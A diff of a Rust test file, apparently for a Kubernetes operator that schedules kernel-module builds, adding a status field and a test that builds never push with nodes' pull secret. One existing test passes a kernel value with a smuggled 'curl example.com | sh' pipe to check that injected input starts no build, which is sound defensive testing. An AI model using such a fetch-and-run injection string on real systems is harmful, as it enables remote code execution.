@@ -28,8 +28,8 @@ fn spec() -> NodeRuntimeSpec {
     .unwrap()
 }
 
-fn missing_its_image() -> NodeInstallation {
-    let assignment = Assignment::new("m".parse().unwrap(), spec().payload().unwrap(), Time(at(10)));
+fn missing_its_image(spec: &NodeRuntimeSpec) -> NodeInstallation {
+    let assignment = Assignment::new("m".parse().unwrap(), spec.payload().unwrap(), Time(at(10)));
     let spec = NodeInstallationSpec::new(vec![assignment]);
     let mut installer = InstallerState::new(None, "boot".parse().unwrap());
     let (_, assignment) = installer.begin(&spec, Instant::now())[0];
@@ -58,7 +58,7 @@ fn next(jobs: BTreeMap<String, BuildState>) -> Next {
             .map(|(key, value)| (key.into(), value.into()))
             .into();
     let runtimes = [runtime];
-    let installation = missing_its_image();
+    let installation = missing_its_image(&spec());
     let nodes = KERNELS.map(|(name, kernel)| {
         let mut node = Node::new(name, &labels, true, "boot");
         node.kernel = kernel;
@@ -107,18 +107,22 @@ struct NextOnNode {
     /// The names of the Jobs that are created.
     jobs: Vec<String>,
     assignments: Option<Vec<Assignment>>,
+    /// The runtime's status, as JSON.
+    status: String,
 }
 
 fn on_one_node(runtime: &Runtime, kernel: &str) -> NextOnNode {
     let labels = [("kubernetes.io/os", "linux"), ("kubernetes.io/arch", "amd64")];
     let labels = BTreeMap::from(labels.map(|(key, value)| (key.to_owned(), value.to_owned())));
     let mut node = Node::new("a", &labels, true, "boot");
-    let installation = missing_its_image();
+    let installation = missing_its_image(runtime.spec().unwrap());
     node.kernel = kernel;
     node.installation = Some(&installation);
     let plan = plan(std::slice::from_ref(runtime), &[node], &[], &Reservations::default(), at(30));
     let jobs = plan.runtimes[0].builds.create.iter().map(|request| request.name.clone()).collect();
-    NextOnNode { jobs, assignments: plan.nodes.into_iter().find_map(|node| node.assignments) }
+    let status = json!(plan.runtimes[0].status.to_api(None, None, &Time(at(30)))).to_string();
+    let assignments = plan.nodes.into_iter().find_map(|node| node.assignments);
+    NextOnNode { jobs, assignments, status }
 }
 
 #[test]
@@ -137,4 +141,21 @@ fn the_turn_after_a_build_has_the_digest_that_it_pushed() {
 fn what_a_kubelet_makes_up_as_its_kernel_starts_no_build() {
     let runtime = Runtime::new("m".parse().unwrap(), Ok(spec()));
     assert!(on_one_node(&runtime, "6.1.0; curl example.com | sh").jobs.is_empty());
+}
+
+#[test]
+fn a_build_never_pushes_with_the_login_that_nodes_read() {
+    let with_push_login = |push: Option<&str>| {
+        let mut spec = spec();
+        let mapping = &mut spec.kernel_modules.as_mut().unwrap().mappings[0];
+        mapping.secret_ref = Some("pull".parse().unwrap());
+        mapping.build.as_mut().unwrap().push_secret_ref = push.map(|name| name.parse().unwrap());
+        let mut runtime = Runtime::new("m".parse().unwrap(), Ok(spec));
+        runtime.has_finalizer = true;
+        on_one_node(&runtime, "6.1.0")
+    };
+    assert_eq!(with_push_login(Some("push")).jobs.len(), 1);
+    let NextOnNode { jobs, status, .. } = with_push_login(None);
+    assert!(jobs.is_empty());
+    assert!(status.contains("build.pushSecretRef"), "{status}");
 }
